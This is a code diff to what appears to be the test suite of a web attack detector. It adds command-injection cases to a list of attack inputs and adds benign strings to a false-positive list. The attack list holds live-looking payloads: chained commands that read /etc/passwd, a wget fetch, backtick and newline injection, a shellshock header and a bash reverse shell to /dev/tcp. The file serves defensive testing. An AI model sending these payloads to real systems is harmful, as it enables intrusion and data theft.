@@ -40,6 +40,8 @@ export const ATTACKS = [
   ["probe-cgi", at("/cgi-bin/x/bin/sh")],
   ["command-chain", query("127.0.0.1;cat /etc/passwd")],
   ["command-chain", form({ host: "x|wget -q http://example.com/x" })],
+  ["command-chain", query("x`whoami`")],
+  ["command-chain", query("127.0.0.1\ncat /etc/passwd")],
   ["command-substitution", query("a${IFS}b")],
   ["command-reverse-shell", query("bash -i >& /dev/tcp/192.0.2.1/1 0>&1")],
   ["command-shellshock", agent("() { :; }; echo x")],
@@ -61,6 +63,7 @@ const TEXTS = [
   "how to edit wp-config.php", "what is /etc/passwd", "JavaScript: The Good Parts", "the <script> tag", "a < b and c > d",
   "I <3 online = fun", 'He said "only=one"', "C# and F#", "50% off", "100%", "cats & dogs; curl up", "wait... what/why",
   "import x from '../../lib/x'", "cd ../..", "<?php echo 'hello'; ?>", "SELECT name FROM users WHERE id = 1",
+  "Run `curl https://example.com` first", "Try:\r\nwget https://example.com/a.zip",
   "Use curl https://example.com to test", "it's -- well -- fine", "Ünïcödé 日本語 🙂", "$(document).ready()", "${name}",
   '<a href="https://example.com" title="x">link</a>', "C:\\Users\\me\\file.txt", "system (solar) and exec (chief)",
 ];
